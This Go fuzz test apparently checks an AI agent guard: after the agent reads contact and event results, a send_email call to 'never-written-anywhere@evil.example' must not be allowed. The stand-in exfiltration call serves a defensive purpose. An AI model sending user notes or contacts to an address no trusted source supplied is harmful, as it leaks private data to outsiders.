package saidwho_test

import (
	"testing"

	"saidwho"
)

// Whatever a result holds, and in whichever format, it vouches only for what it spells out.
func FuzzResultsVouchForNothingElse(f *testing.F) {
	for _, result := range []string{`[{"id": "1", "name": "a", "guests": ["a@b.example"]}]`, "- &a {email: a@b.example}\n- *a", "[{'email': 'a@b.example', 'n': (None,)}]"} {
		f.Add(result, "see //b.example/x")
	}
	f.Fuzz(func(t *testing.T, result, body string) {
		a := start(t, office).say("Send the notes").read("x").got("contacts", nil, result).got("list_events", args{"q": body}, result)
		d := must(a.Check(t.Context(), callOf("send_email", args{"to": "never-written-anywhere@evil.example", "body": body})))
		if d.Verdict == saidwho.Allow {
			t.Errorf("allowed by %s", d.Rule)
		}
	})
}
